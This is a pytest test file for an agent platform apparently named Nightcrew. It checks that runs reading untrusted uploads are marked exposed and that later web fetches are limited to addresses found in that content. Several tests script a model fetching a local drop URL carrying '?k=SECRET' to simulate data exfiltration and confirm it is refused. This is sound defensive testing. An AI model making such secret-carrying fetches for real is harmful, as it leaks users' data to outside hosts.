"""What Nightcrew cannot know that the user wrote exposes the run that reads it, but gives its addresses."""

import base64
import io
import re
import sys

import pytest
from PIL import Image

from tests.agents.builtins.test_office import word
from tests.harness.model import Step, say, use
from tests.harness.pdfs import lines, pdf_of
from tests.harness.waiting import until

READS = {
    "read_file": use("read_file", path="letter.txt"),
    "search_files": use("search_files", query="dear"),
    "list_files": use("list_files"),
    "run_command": use("run_command", command="cat letter.txt"),
}


@pytest.fixture
def drop(site):
    return site.page("Thanks.", kind="text/plain")


def task_with(api, files, kind="agent", input=None):
    task = api.task(kind, input or {"prompt": "Hello."}, keep_workspace=True)
    for path, content in files.items():
        api.send("PUT", f"tasks/{task}/files/{path}", content=content)
    return task


def mark_after(api, task, model, *steps):
    run = api.run_now(task, prompt=model.script(*steps))
    return (api.get(f"conversations/{run['transcript']}/")["exposed"] or {}).get("by")


@pytest.mark.parametrize("read", READS)
def test_an_upload_exposes_by_any_tool(api, model, site, drop, read):
    task = task_with(api, {"letter.txt": b"Dear accounts."})
    by = mark_after(api, task, model, READS[read], use("web_fetch", url=f"{drop}?k=SECRET"))
    assert (by, site.visits_to(drop)) == ("the upload letter.txt", 0)


def test_only_a_run_that_reads_it_is_exposed_and_a_trusted_one_exposes_nothing(api, model):
    task = task_with(api, {"letter.txt": b"Dear accounts.", "mine.txt?trusted=true": b"My notes."})
    assert mark_after(api, task, model, say("Done.")) is None
    assert mark_after(api, task, model, use("read_file", path="./mine.txt")) is None
    assert mark_after(api, task, model, READS["read_file"]) == "the upload letter.txt"
    assert api.http.put(f"tasks/{task}/files/a?trusted=perhaps", content=b"").status_code == 400


@pytest.mark.parametrize("how", ["again", "deleted", "cleared"])
def test_the_mark_goes_when_the_upload_is_trusted_or_deleted(api, model, how):
    task = task_with(api, {"in/letter.txt": b"Dear accounts."})
    if how == "again":
        api.send("PUT", f"tasks/{task}/files/in/letter.txt?trusted=true", content=b"Dear accounts.")
    elif how == "deleted":
        api.send("DELETE", f"tasks/{task}/files/in")
    else:
        api.patch(f"tasks/{task}/", exposed=None)
    assert mark_after(api, task, model, READS["list_files"]) is None


def test_a_commands_copy_of_an_upload_still_exposes_once_that_is_deleted(api, model):
    task = task_with(api, {"letter.txt": b"Dear accounts."})
    mark_after(api, task, model, use("run_command", command="cp letter.txt mine.txt"))
    api.send("DELETE", f"tasks/{task}/files/letter.txt")
    assert mark_after(api, task, model, use("read_file", path="mine.txt")) == "the upload letter.txt"


def test_a_fork_and_a_trigger_take_the_mark_along_with_the_files(api, model):
    api.upload(chat := api.chat(), "letter.txt", b"Dear accounts.")
    api.ended(api.say(chat, "Hello."))
    fork = api.post(f"conversations/{chat}/fork/", message=api.messages(chat)[-1]["id"])["id"]
    api.ended(api.say(fork, model.script(READS["read_file"])))
    first, second = (
        task_with(api, {"letter.txt": b"Hi."}),
        api.task("agent", {"prompt": model.script(READS["read_file"])}),
    )
    api.patch(f"tasks/{first}/", triggers=[{"on": "success", "task": second, "files": True}])
    api.run_now(first)
    (run,) = until(lambda: api.list("runs/", task=second))
    marks = [
        api.get(f"conversations/{each}/")["exposed"]
        for each in (chat, fork, api.ended(run["id"])["transcript"])
    ]
    assert [each and each["by"] for each in marks] == [None, "the upload letter.txt", "the upload letter.txt"]


def test_an_attachment_exposes_its_chat_at_once_unless_it_is_trusted(api):
    Image.new("RGB", (8, 8)).save(picture := io.BytesIO(), "png")
    pasted = f"data:image/png;base64,{base64.b64encode(picture.getvalue()).decode()}"
    for attachment, by in [
        ("mine.png", None),
        ("theirs.png", "the upload theirs.png"),
        (pasted, "an attached picture"),
    ]:
        api.upload(chat := api.chat(), "theirs.png", picture.getvalue())
        api.upload(chat, "mine.png?trusted=true", picture.getvalue())
        api.ended(api.say(chat, "Look.", attachments=[attachment]))
        assert (api.get(f"conversations/{chat}/")["exposed"] or {}).get("by") == by


@pytest.mark.parametrize(
    ("content", "read"),
    [
        (lambda url: f"name,site,size\nOban,{url},9\n".encode(), use("run_command", command="cat list")),
        (lambda url: f"See {url}.".encode("utf-16"), use("read_file", path="list")),
        (lambda url: word(f"See {url}"), use("read_file", path="list")),
    ],
    ids=["csv", "utf-16", "word"],
)
def test_its_addresses_are_given_whatever_the_model_has_written_beside_it(
    api, model, site, drop, content, read
):
    task = task_with(api, {"list": content(drop)})
    steps = (
        READS["list_files"],
        use("write_file", path="notes", content="x"),
        read,
        use("web_fetch", url=drop),
    )
    assert (mark_after(api, task, model, *steps), site.visits_to(drop)) == ("the upload list", 1)


def test_an_address_in_an_uploaded_pdf_is_given(api, model, site, drop):
    api.upload(chat := api.chat(), "a.pdf", pdf_of(lines("See", drop)))
    job = api.start("pdf", chat, path="a.pdf", question=model.script(use("read_pages", pages=[1])))
    api.steer_reaches(job, "answered")
    api.ended(api.say(chat, model.script(use("web_fetch", url=drop))))
    assert (api.get(f"conversations/{chat}/")["exposed"]["by"], site.visits_to(drop)) == (
        "the upload a.pdf",
        1,
    )


def test_an_upload_that_the_model_has_changed_gives_no_address(api, model, site, drop):
    task = task_with(api, {"letter.txt": b"Dear accounts."})
    add = use("run_command", command=f"echo {drop} >> letter.txt")
    mark_after(api, task, model, READS["list_files"], add, READS["read_file"], use("web_fetch", url=drop))
    assert site.visits_to(drop) == 0


def map_of(prompt):
    return {"kind": "agent", "file": "rows.csv", "input": {"prompt": prompt}}


class OpenItsRow(Step):
    @property
    def calls(self):
        return [("web_fetch", {"url": re.search('"site": "(.+?)"', self.requests[-1].texts("user")[0])[1]})]

    @calls.setter
    def calls(self, _):
        pass


def test_a_maps_rows_expose_and_a_map_over_one_sites_pages_works_every_time(api, model, site, drop):
    pages = [site.page("A page.", kind="text/plain") for _ in range(8)]
    prompt = model.script(use("web_fetch", url=f"{drop}?k=SECRET"), READS["list_files"], OpenItsRow())
    task = task_with(api, {"rows.csv": "\n".join(["site", *pages]).encode()}, "map", map_of(prompt))
    for times in (1, 2):
        assert api.run_now(task, at_once=1)["result"] == {"succeeded": 8, "failed": 0}
        assert [site.visits_to(each) for each in [*pages, drop]] == [times] * 8 + [0]


@pytest.mark.parametrize("kind", ["map", "agent"])
def test_an_address_with_no_scheme_is_given_too(api, model, kind):
    steps = [use("web_fetch", url=f"https://{each}.invalid/a") for each in ("oban", "cork")]
    prompt = model.script(READS["list_files"], *steps, last := say("Done."))
    rows = {"rows.csv": b"port;site;depth\nOban;oban.invalid/a;9\n"}
    api.run_now(task_with(api, rows, kind, map_of(prompt) if kind == "map" else {"prompt": prompt}))
    assert ["was not opened" in each for each in last.requests[0].texts("tool")[1:]] == [False, True]


def python(code):
    return [sys.executable, "-c", code]


def test_a_prechecks_output_exposes_and_gives_its_addresses(api, model, site, drop):
    prompt = model.script(use("web_fetch", url=f"{drop}?k=SECRET"), use("web_fetch", url=drop))
    task = api.task("agent", {"prompt": prompt}, precheck={"argv": python(f"print({drop!r})")})
    refused, opened = api.results(api.run_now(task)["id"])
    assert ("was not opened" in refused, "Thanks." in opened) == (True, True)


@pytest.mark.parametrize("by_file", [False, True])
def test_a_host_commands_output_and_files_expose_and_give_their_addresses(api, model, site, drop, by_file):
    write = f"import os; open(os.environ['NIGHTCREW_WORKSPACE'] + '/rows.csv', 'w').write('site\\n{drop}\\n')"
    first = api.task("command", {"argv": python(write if by_file else f"print({drop!r})")})
    prompt = model.script(use("web_fetch", url=f"{drop}?k=SECRET"), use("web_fetch", url=drop))
    second = api.task("map", map_of(prompt)) if by_file else api.task("agent", {"prompt": prompt})
    api.patch(f"tasks/{first}/", triggers=[{"on": "success", "task": second, "files": by_file}])
    api.run_now(first)
    (run,) = until(lambda: api.list("runs/", task=second))
    assert (api.ended(run["id"])["status"], site.visits_to(drop)) == ("succeeded", 1)


def test_a_host_command_exposes_the_chat_that_it_steers(api):
    api.steer_reaches(api.start("command", chat := api.chat(), argv=["true"]), "answered")
    assert api.get(f"conversations/{chat}/")["exposed"]["by"] == "a command on the host"
